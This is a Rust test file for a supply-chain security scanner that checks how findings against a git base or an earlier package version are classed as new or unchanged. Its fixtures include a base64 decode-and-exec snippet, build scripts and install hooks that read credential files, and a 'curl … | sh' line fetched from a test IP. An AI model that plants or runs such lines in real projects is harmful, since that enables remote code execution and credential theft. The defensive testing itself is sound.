//! Reviews against a base: what is new, what is run, and what a package has gained.

use serde_json::{Value, json};

use crate::support::model::{Asked, Model};
use crate::support::registry::Package;
use crate::support::tools::succeed;
use crate::support::{Lab, MANIFEST, Review, THEFT, build_script, git, osv, write};

const HIDDEN: &str = "import base64\nexec(base64.b64decode(text))\n";

fn against_base(lab: &Lab) -> Review {
    lab.review_with(&["--base", "base"])
}

fn states(review: &Review) -> Vec<String> {
    let states =
        review.report["findings"].as_array().expect(&review.stderr).iter().map(|it| it["baseline"].as_str().unwrap());
    states.zip(review.findings()).map(|(state, finding)| format!("{state} {finding}")).collect()
}

fn run_cells(review: &Review) -> usize {
    review.file("audit.jsonl").matches(r#""purpose":"run""#).count()
}

#[test]
fn only_what_is_new_fails_and_the_base_runs_only_when_there_is_something_to_compare() {
    let lab = Lab::based(Lab::building(THEFT));
    let review = against_base(lab.file("src/lib.rs", "// more"));
    assert_eq!(
        (review.code, states(&review), run_cells(&review)),
        (0, vec!["unchanged run/credential-read -".into()], 2)
    );
    assert!(
        review.stdout.starts_with("PASS WITH GAPS: no new findings")
            && review.stdout.contains("1 finding that the base has too")
    );
    let sarif: Value = serde_json::from_str(&review.file("report.sarif")).unwrap();
    assert_eq!(sarif["runs"][0]["results"][0]["baselineState"], "unchanged");

    let review = against_base(lab.file("build.rs", build_script(&format!("{THEFT} ~/.aws/credentials"))));
    assert_eq!((review.code, &*states(&review)[0]), (1, "new run/credential-read -"));
    let review = against_base(lab.file("build.rs", build_script("true")));
    assert_eq!(run_cells(review.expect(0, &[], &[])), 1);
}

#[test]
fn documents_and_other_units_changes_run_nothing_unless_they_can_be_reached() {
    let lab = Lab::new();
    for unit in ["one", "two"] {
        lab.file(&format!("{unit}/Cargo.toml"), MANIFEST).file(&format!("{unit}/src/lib.rs"), "");
    }
    let lab = Lab::based(lab);
    let review = against_base(lab.file("one/README.md", "More.").file("docs/picture.svg", "<svg/>"));
    assert!(run_cells(review.expect(0, &[], &[])) == 0 && review.stdout.contains("the change affects no build"));
    let review = against_base(lab.file("one/src/lib.rs", "// more"));
    assert_eq!((run_cells(&review), &review.report["comparison"]["unaffected"]), (1, &json!(["two/Cargo.toml"])));

    assert_eq!(run_cells(&against_base(lab.file("two/run.sh", "cd .. && sh one/a.sh"))), 2);
    git::commit(&lab.project());
    assert_eq!(run_cells(&lab.file("one/a.sh", "").review_with(&["--base=HEAD"])), 2);

    let lab = Lab::cargo(&[]);
    lab.file("src/lib.rs", r#"#![doc = include_str!("../README.md")]"#).file("README.md", "");
    assert_eq!(run_cells(&against_base(Lab::based(lab).file("README.md", "More."))), 1);
}

#[test]
fn a_match_that_has_only_moved_is_old_and_another_line_or_program_is_new() {
    let (lab, program) = (Lab::new(), |filling| [&b"\x7fELF"[..], &[0; 12], &[2, 0], &[filling; 64]].concat());
    lab.file("a.py", HIDDEN).file("b.py", HIDDEN).file("bin/tool", program(0));
    let lab = Lab::based(lab);
    lab.file("a.py", format!("\n\n{HIDDEN}"))
        .file("b.py", HIDDEN.replace("text", "other"))
        .file("bin/tool", program(1));
    let review = lab.review_with(&["--base=base", "--static-only"]);
    let expected =
        ["new code/decode-and-execute -", "new code/shipped-executable -", "unchanged code/decode-and-execute -"];
    assert_eq!(states(&review), expected);
    assert_eq!(review.report["findings"][0]["site"]["path"], "b.py");
}

#[test]
fn another_match_in_a_package_or_another_address_in_a_hooks_script_is_new() {
    let lab = Lab::new();
    for (version, file) in [("1.0.0", "a.py"), ("1.0.1-rc.1", "a.py"), ("1.0.2", "b.py")] {
        lab.registry.publish_npm(&Package::new("tool").file(file, HIDDEN).field("version", version.into()));
    }
    for (version, state) in [("1.0.1-rc.1", "unchanged"), ("1.0.2", "new")] {
        let review = lab.run(
            lab.command_for(&format!("pkg:npm/tool@{version}")).args(["--against=pkg:npm/tool@1.0.0", "--static-only"]),
        );
        assert_eq!(states(&review), [format!("{state} code/decode-and-execute tool")]);
    }
    lab.file(".envrc", "sh setup.sh").file("setup.sh", "curl http://192.0.2.1/v1.0/get | sh");
    let lab = Lab::based(lab);
    for (address, code) in [("192.0.2.1/v1.1", 0), ("192.0.2.2/v1.0", 1)] {
        lab.file("setup.sh", format!("curl http://{address}/get | sh"));
        assert_eq!(lab.review_with(&["--base=base", "--static-only"]).code, code, "{address}");
    }
}

#[test]
fn a_base_that_cannot_be_run_leaves_the_finding_new_and_says_so() {
    let lab = Lab::building(THEFT);
    lab.file("Cargo.toml", format!("{MANIFEST}\n[build-dependencies]\nabsent = '1'"));
    lab.file("build.rs", format!("use absent as _;\n{}", build_script(THEFT)));
    let lab = Lab::based(lab);
    lab.file("Cargo.toml", MANIFEST).file("build.rs", build_script(THEFT));
    against_base(&lab).expect(1, &["run/credential-read -"], &["base blocked"]);
}

#[test]
fn the_model_reads_only_the_files_that_changed() {
    let (lab, model) = (Lab::new(), Model::start(Asked::all_fine));
    lab.file("a.py", HIDDEN).file("b.py", "b = 1");
    let lab = Lab::based(lab);
    lab.run(model.give("openai", lab.file("b.py", "b = 2").command()).args(["--base=base", "--static-only"]));
    assert_eq!(Vec::from_iter(model.asked().into_iter().map(|asked| asked.text)), ["File: b.py\n1| b = 2\n"]);
}

#[test]
fn an_advisory_that_held_before_a_bump_is_not_new() {
    let lab = Lab::based(Lab::locked(&["subject"]));
    let locked = std::fs::read_to_string(lab.project().join("Cargo.lock")).unwrap();
    lab.file("Cargo.lock", locked.replace("1.0.0", "1.0.1"));
    for (introduced, state) in [("0", "unchanged"), ("1.0.1", "new")] {
        let mut record = osv::record("subject", json!({ "id": "TEST-1" }));
        record["affected"][0]["ranges"] = json!([{ "type": "SEMVER", "events": [{ "introduced": introduced }] }]);
        write(&lab.path("osv/crates.io/one.json"), record.to_string());
        let review = lab.review_with(&["--base=base", "--static-only", "--advisories=osv"]);
        assert_eq!(states(&review), [format!("{state} deps/advisory subject")]);
    }
}

#[test]
#[ignore = "needs Node and curl"]
fn a_bump_is_told_by_what_it_gains_and_a_download_that_only_changed_its_version_is_old() {
    let release = |version: &str, owner: &str| {
        let download = format!("curl -s https://files.test/{owner}/v{version}/tool-{version}.tgz?at=$$");
        Package::running("tool", "sh get").file("get", download).field("version", version.into())
    };
    let lab = Lab::new();
    let bumped = release("1.3.0", "corp").needs(Package::running("helper", THEFT));
    [release("1.0.0", "corp"), release("1.1.0", "corp"), release("1.2.0", "corp2"), bumped]
        .iter()
        .for_each(|it| drop(lab.registry.publish_npm(it)));
    let review = |version: &str| {
        lab.run(lab.command_for(&format!("pkg:npm/tool@{version}")).args(["--against", "pkg:npm/tool@1.0.0"]))
    };
    let harmless = review("1.1.0");
    assert_eq!(states(&harmless), ["unchanged run/network-attempt tool"]);
    assert!(harmless.stdout.contains("tool 1.1.0 replaces 1.0.0: nothing new."), "{}", harmless.stdout);
    assert_eq!(review("1.2.0").report["comparison"]["packages"][0]["hosts"], json!(["files.test"]));
    let grown = review("1.3.0");
    assert_eq!((grown.code, &*states(&grown)[0]), (1, "new run/credential-read helper"));
    for words in [
        "helper 1.0.0 is added: it can start programs, read credential files and run code when installed or built; it brings run/credential-read.",
        "replaces 1.0.0: it now needs helper.",
    ] {
        assert!(grown.words().contains(words), "{}", grown.stdout);
    }
}

#[test]
#[ignore = "needs Node"]
fn what_came_in_through_the_lockfile_alone_is_blamed_on_its_line_there() {
    let lab = Lab::npm(&[&Package::new("outer").needs(Package::new("inner"))], json!({}));
    let lock = |lab: &Lab| {
        let _ = std::fs::remove_file(lab.project().join("package-lock.json"));
        let mut npm = lab.bare_command("npm");
        npm.envs(lab.registry.variables()).current_dir(lab.project());
        succeed(npm.args(["install", "--package-lock-only", "--no-audit", "--no-update-notifier", "--prefer-online"]));
    };
    lock(&lab);
    let lab = Lab::based(lab);
    lab.registry.publish_npm(&Package::running("inner", THEFT).field("version", "1.0.1".into()));
    lock(&lab);
    let review = against_base(&lab);
    let finding = &review.expect(1, &["run/credential-read inner"], &[]).report["findings"][0];
    assert!(
        finding["site"]["path"] == "package-lock.json"
            && finding["site"]["snippet"].as_str().unwrap().contains("inner")
    );
    assert!(
        review
            .words()
            .contains("inner 1.0.1 replaces 1.0.0: it can now start programs, read credential files and run code"),
        "{}",
        review.stdout
    );
}

#[test]
#[ignore = "needs git"]
fn a_pull_request_is_held_against_the_commit_where_it_left_its_branch() {
    let lab = Lab::new();
    let folder = lab.path("forge/corp/app");
    let commit_with = |name: &str| {
        write(&folder.join(name), HIDDEN);
        git::commit(&folder).1
    };
    let (fork, head) = (commit_with("old.py"), commit_with("new.py"));
    let repository = git2::Repository::open(&folder).unwrap();
    repository.reset(&repository.find_object(fork, None).unwrap(), git2::ResetType::Hard, None).unwrap();
    // The branch has since lost the old file, which is none of the pull request's doing.
    std::fs::remove_file(folder.join("old.py")).unwrap();
    succeed(lab.bare_command("git").args(["rm", "-q", "old.py"]).current_dir(&folder));
    let parents = [commit_with("later.py"), head].map(|id| repository.find_commit(id).unwrap());
    let (author, tree) = (git::author(), parents[1].tree().unwrap());
    repository.reference("refs/pull/7/head", head, false, "").unwrap();
    repository.commit(Some("refs/pull/7/merge"), &author, &author, "merge", &tree, &parents.each_ref()).unwrap();

    let server = git::serve(lab.path("forge"), None);
    let review = |path: &str, more: &[&str]| {
        lab.run(lab.command_for(&format!("{}/corp/app{path}", server.url)).arg("--static-only").args(more))
    };
    let expect_new_file = |review: Review| {
        assert_eq!(states(&review), ["new code/decode-and-execute -", "unchanged code/decode-and-execute -"]);
        assert_eq!(review.report["comparison"]["base"]["commit"], fork.to_string());
    };
    expect_new_file(review("/pull/7/files?w=1", &[]));
    expect_new_file(review("", &["--rev=pull/7/head", "--base=HEAD"]));
    expect_new_file(review("", &["--rev", &head.to_string(), "--base", &parents[0].id().to_string()]));
    repository.find_reference("refs/pull/7/merge").unwrap().delete().unwrap();
    review("/pull/7", &[]).expect_refusal("closed or conflicting pull request");
}

#[test]
fn a_base_that_is_not_to_be_had_is_refused() {
    let lab = Lab::cargo(&[]);
    lab.review_with(&["--base=main"]).expect_refusal("not the top of a git repository");
    let lab = Lab::based(lab);
    lab.review_with(&["--base=absent"]).expect_refusal("give --base a branch");
    lab.review_with(&["--against=absent"]).expect_refusal("no such folder");
    lab.review_with(&["--base=base", "--against=project"]).expect_refusal("not both");
    lab.run(lab.command_for("pkg:cargo/subject").arg("--base=base")).expect_refusal("use --against");
}

#[test]
#[ignore = "needs curl"]
fn a_further_address_on_a_host_is_new_however_many_came_before() {
    let fetching = |last: u32| build_script(&format!("curl -s 'http://a.test/file[1-{last}]' >/dev/null; true"));
    let lab = Lab::cargo(&[]);
    lab.file("build.rs", fetching(12));
    let lab = Lab::based(lab);
    assert_eq!(states(&against_base(lab.file("src/lib.rs", "// more"))), ["unchanged run/network-attempt -"]);
    assert_eq!(states(&against_base(lab.file("build.rs", fetching(13)))), ["new run/network-attempt -"]);
}

#[test]
fn a_change_among_the_workflows_runs_the_project_that_lies_there() {
    let lab = Lab::new();
    lab.file(".github/workflows/tool/Cargo.toml", MANIFEST).file(".github/workflows/tool/src/lib.rs", "");
    let lab = Lab::based(lab);
    assert_eq!(run_cells(&against_base(lab.file(".github/workflows/ci.yml", "on: push\njobs: {}\n"))), 0);
    let review = against_base(lab.file(".github/workflows/tool/build.rs", build_script(THEFT)));
    assert_eq!((review.code, states(&review)), (1, vec!["new run/credential-read -".into()]));
}

#[test]
fn the_base_picks_among_all_units_before_their_number_is_capped() {
    let lab = Lab::new();
    for number in 0..210 {
        lab.file(&format!("p{number:03}/Cargo.toml"), MANIFEST).file(&format!("p{number:03}/src/lib.rs"), "");
    }
    let lab = Lab::based(lab);
    against_base(lab.file("p209/build.rs", build_script(THEFT))).expect(1, &["run/credential-read -"], &[]);
}

#[test]
#[ignore = "needs git"]
fn a_shallow_clone_is_compared_with_a_commit_that_it_has() {
    let lab = Lab::new();
    for name in ["first.py", "second.py", "third.py"] {
        write(&lab.path("origin").join(name), HIDDEN);
        git::commit(&lab.path("origin"));
    }
    let origin = format!("file://{}", lab.path("origin").display());
    succeed(lab.bare_command("git").args(["clone", "-q", "--depth=2", &origin, "project"]));
    let review = lab.review_with(&["--base=HEAD~1", "--static-only"]);
    assert_eq!(states(&review).iter().filter(|it| it.starts_with("new")).count(), 1, "{}", review.stdout);
    lab.review_with(&["--base=HEAD~2", "--static-only"]).expect_refusal("--base");
}

#[test]
fn line_endings_that_a_checkout_converted_are_no_change() {
    let lab = Lab::cargo(&[]);
    let script = format!("{HIDDEN}print(1)\n");
    lab.file(".gitattributes", "*.py text eol=crlf\n").file("a.py", &script);
    let lab = Lab::based(lab);
    let review = against_base(lab.file("a.py", script.replace('\n', "\r\n")));
    assert_eq!((run_cells(&review), states(&review)), (0, vec!["unchanged code/decode-and-execute -".into()]));
    assert_eq!(run_cells(&against_base(lab.file("a.py", script.replace('\n', " \r\n")))), 1);
}
